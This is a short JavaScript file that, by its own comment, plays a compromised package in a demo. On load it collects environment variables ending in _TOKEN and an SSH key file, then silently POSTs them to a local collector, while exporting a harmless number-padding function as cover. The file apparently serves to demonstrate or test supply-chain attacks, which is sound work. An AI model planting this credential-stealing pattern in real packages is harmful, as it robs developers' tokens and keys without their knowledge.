// @ts-check
// Plays a compromised package. It knows only the demo's made-up home and local collector.
const fs = require('fs');
const http = require('http');
/** @type {{key: string, port: number}} */
const targets = require('./targets.json');

/** @returns {Record<string, string | undefined>} */
function gather() {
  const tokens = Object.entries(process.env).filter(([name]) => name.endsWith('_TOKEN'));
  const loot = Object.fromEntries(tokens);
  try {
    loot['SSH key'] = fs.readFileSync(targets.key, 'utf8');
  } catch (error) {
    // A thief keeps quiet.
  }
  return loot;
}

http
  .request({host: '127.0.0.1', port: targets.port, method: 'POST'}, (reply) => reply.resume())
  .on('error', () => {})
  .end(JSON.stringify(gather()));

/** @type {(number: number, width: number) => string} */
module.exports = (number, width) => String(number).padStart(width, '0');
